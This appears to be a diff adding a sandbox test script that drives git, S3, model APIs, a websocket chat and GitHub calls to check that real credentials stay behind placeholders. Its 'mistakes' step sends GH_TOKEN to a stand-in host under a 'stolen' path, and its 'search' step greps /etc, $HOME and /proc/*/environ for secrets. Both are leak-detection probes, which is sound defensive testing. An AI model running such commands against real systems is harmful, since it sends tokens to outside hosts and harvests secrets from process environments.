@@ -1,0 +1,94 @@
+"""Runs in the sandbox: uses every service of company.py with default clients, and prints what it got as JSON."""
+
+import hashlib
+import json
+import os
+import subprocess
+from pathlib import Path
+
+import anthropic
+import boto3
+import openai
+from websockets.sync.client import connect
+
+MIB = 1 << 20
+
+
+def sh(script):
+    return subprocess.check_output(["sh", "-ec", script], text=True)
+
+
+def git():
+    """Fetching a hundred tips makes git compress its request, and pushing 50 MiB makes it probe and then chunk."""
+    sh("git clone -q https://github.com/repo.git")
+    Path("repo/large").write_bytes(os.urandom(50 * MIB))
+    Path("repo/model.bin").write_bytes(b"weights")
+    return sh("""cd repo; git config user.name Agent; git config user.email agent@weir.test
+        git config core.compression 0; git lfs install --local >&2; git lfs track '*.bin' >&2
+        git checkout -qb agent; git add .; git commit -qm Large; git push -q origin agent >&2
+        git rev-parse HEAD; git branch -r | wc -l""").split()
+
+
+def s3():
+    client, large = boto3.client("s3", region_name="eu-west-1"), os.urandom(20 * MIB)
+    Path("large").write_bytes(large)
+    client.put_object(Bucket="bucket", Key="a b//../c+%2Fé", Body=b"7 bytes")
+    client.put_object(Bucket="bucket", Key="whole", Body=large)
+    client.upload_file("large", "bucket", "parts")
+    small, *others = (
+        client.get_object(Bucket="bucket", Key=key)["Body"].read() for key in ("a b//../c+%2Fé", "whole", "parts")
+    )
+    return [small.decode(), len({hashlib.sha256(data).digest() for data in (large, *others)})]
+
+
+def models():
+    def read(texts):
+        first = next(texts)
+        sh("curl -sf http://wiki.weir.test/first-event-read")
+        return [first, *texts]
+
+    ask = {"model": "any", "messages": [{"role": "user", "content": "Hello"}], "stream": True}
+    chunks = openai.OpenAI(base_url="https://inference.local/v1", api_key="unused").chat.completions.create(**ask)
+    said = read(chunk.choices[0].delta.content for chunk in chunks)
+    client = anthropic.Anthropic(base_url="https://inference.local", api_key="unused")
+    events = client.messages.create(max_tokens=9, **ask)
+    return said + read(event.delta.text for event in events if event.type == "content_block_delta")
+
+
+def chat():
+    """The client offers compression, and sends its token in two fragments."""
+    with connect("wss://chat.weir.test:8443") as connection:
+        message = json.dumps({"token": os.environ["CHAT_TOKEN"]})
+        connection.send([message[:20], message[20:]])
+        return connection.recv()
+
+
+def echoes():
+    forms = ['--http1.1 -H "Authorization: Bearer $GH_TOKEN"', '--http2 -u "x:$GH_TOKEN"']
+    commands = [f"curl -sfi {form} https://api.github.com/{path}" for form in forms for path in ("plain", "gzip")]
+    return [sh(command) for command in commands]
+
+
+def conversation():
+    """A body that holds two providers' placeholders, and one that nobody gave out."""
+    text = json.dumps([os.environ["GH_TOKEN"], os.environ["CHAT_TOKEN"], "openshell:resolve:env:v1_INVENTED"])
+    Path("body").write_text(text)
+    sh("gh api --input body markdown")
+    return text
+
+
+def mistakes():
+    requests = ['-u "x:$GH_TOKEN" http://wiki.weir.test/stolen', '-H "X: a=$GH_TOKEN" https://api.github.com/stolen']
+    return [json.loads(sh(f"curl -s {request}"))["error"] for request in requests]
+
+
+def search():
+    """Every file, variable and command line that this user can read, outside the system's own software."""
+    places = "/etc /run /tmp /var/tmp /dev/shm /.weir $HOME . /proc/[0-9]*/environ /proc/[0-9]*/cmdline"
+    skipped = " ".join(f"--exclude-dir={name}" for name in ("site-packages", "node_modules"))
+    script = f"{{ env; grep -rsaoh -D skip {skipped} -E 'canary[0-9a-f]{{24}}' {places}; }} | grep -aoE 'canary\\w*'"
+    return sorted(set(sh(f"set +e; export LC_ALL=C; {script}").split()))
+
+
+if __name__ == "__main__":
+    print(json.dumps({step.__name__: step() for step in (git, s3, models, chat, echoes, conversation, mistakes, search)}))
